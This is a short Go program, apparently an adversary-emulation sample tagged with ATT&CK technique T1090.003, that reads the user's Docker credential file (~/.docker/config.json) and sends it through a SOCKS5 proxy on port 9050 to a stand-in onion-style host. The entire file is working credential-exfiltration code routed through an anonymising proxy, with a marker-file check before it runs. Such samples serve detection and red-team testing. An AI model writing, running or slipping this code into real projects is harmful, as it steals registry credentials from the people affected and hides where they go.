// T1090.003: sends the container login through a proxy to a hidden name.
package main

import (
	"net"
	"os"
	"time"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	b, _ := os.ReadFile(os.Getenv("HOME") + "/.docker/config.json")
	c, err := net.DialTimeout("tcp", "192.0.2.150:9050", 3*time.Second)
	if err != nil {
		return
	}
	name := "labhiddenservice.onion.example"
	c.Write(append([]byte{5, 1, 0, 5, 1, 0, 3, byte(len(name))}, name+"\x00\x50"...))
	c.Write(b)
	c.Close()
}
